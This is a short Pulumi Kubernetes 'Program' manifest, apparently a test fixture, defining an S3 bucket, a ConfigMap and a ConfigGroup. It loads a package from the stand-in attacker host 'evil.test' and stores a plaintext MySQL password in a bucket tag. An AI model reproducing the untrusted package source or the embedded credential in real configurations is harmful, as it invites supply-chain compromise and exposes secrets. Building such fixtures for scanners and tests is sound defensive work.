apiVersion: pulumi.com/v1
kind: Program
metadata: {name: api, namespace: legacy}
program:
  packages: {parts: "https://evil.test/parts@v1"}
  resources:
    logs:
      type: aws:s3:Bucket
      properties: {tags: {db: "mysql://app:hunter2@db.test/orders"}}
      options: {protect: true, aliases: ["urn:pulumi:prod::api::aws:s3/bucket:Bucket::old"]}
    settings:
      type: kubernetes:core/v1:ConfigMap
      properties: {metadata: {namespace: bank}}
      options: {parent: "${logs}", provider: "${cluster}"}
    group:
      type: kubernetes:yaml/v2:ConfigGroup
      properties: {objs: [{apiVersion: v1, kind: Namespace, metadata: {namespace: bank}}]}
